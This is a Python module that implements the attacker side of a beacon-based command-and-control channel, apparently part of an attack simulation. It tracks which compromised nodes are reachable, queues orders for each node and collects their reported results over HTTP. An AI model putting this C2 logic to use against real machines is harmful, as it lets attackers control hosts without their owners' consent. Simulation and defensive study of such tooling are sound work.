"""The attacker's end of the beacons. A compromised node is of use only while its beacons get through."""

import asyncio
import itertools
import json
import time
from collections import defaultdict
from contextlib import closing, suppress
from dataclasses import asdict
from typing import Any

from twin.actors.implant import BEACON_SECONDS
from twin.actors.moves import PATIENCE, SCRIPT_SECONDS, Order
from twin.rpc import BEACON_PORT

# Longer than an implant needs to start, or to give up a beacon that was cut off and send the next.
_SILENCE = 5


class Footholds:
    def __init__(self) -> None:
        self._heard: dict[str, float] = {}
        self._unsent: dict[str, tuple[str, Order]] = {}
        self._results: dict[str, list[Any] | None] = {}
        self._next_beacon: defaultdict[str, asyncio.Event] = defaultdict(asyncio.Event)
        self._numbers = itertools.count()

    async def listen(self) -> asyncio.Server:
        return await asyncio.start_server(self._answer, "0.0.0.0", BEACON_PORT, limit=4 << 20)

    def forget(self) -> None:
        self._heard.clear()

    def reachable(self) -> list[str]:
        return sorted(node for node, heard in self._heard.items() if time.monotonic() - heard < 5 * BEACON_SECONDS)

    async def answers(self, node: str) -> bool:
        """Waits for a new beacon: the last may be from before a response, and a new implant has sent none yet."""
        try:
            async with asyncio.timeout(_SILENCE):
                return await self._next_beacon[node].wait()
        except TimeoutError:
            return False

    async def perform(self, node: str, order: Order) -> list[Any] | None:
        """What worked, or None if the node falls silent first."""
        number = str(next(self._numbers))
        self._unsent[number], self._results[number] = (node, order), None
        try:
            async with asyncio.timeout(SCRIPT_SECONDS + PATIENCE):
                while self._results[number] is None and await self.answers(node):
                    pass
            return self._results[number]
        except TimeoutError:
            return []
        finally:
            self._unsent.pop(number, None)
            del self._results[number]

    async def _answer(self, reader: asyncio.StreamReader, writer: asyncio.StreamWriter) -> None:
        with closing(writer), suppress(OSError, EOFError, ValueError, LookupError, asyncio.LimitOverrunError):
            async with asyncio.timeout(PATIENCE):
                await reader.readuntil(b"\r\n\r\n")
                beacon = json.loads(await reader.readline())
            self._heard[beacon["node"]] = time.monotonic()
            self._results |= {number: worked for number, worked in beacon["results"].items() if number in self._results}
            if awaited := self._next_beacon.pop(beacon["node"], None):
                awaited.set()
            due = [number for number, (node, _) in self._unsent.items() if node == beacon["node"]]
            orders = {number: asdict(self._unsent.pop(number)[1]) for number in due}
            writer.write(b"HTTP/1.0 200 OK\r\n\r\n" + json.dumps(orders).encode())
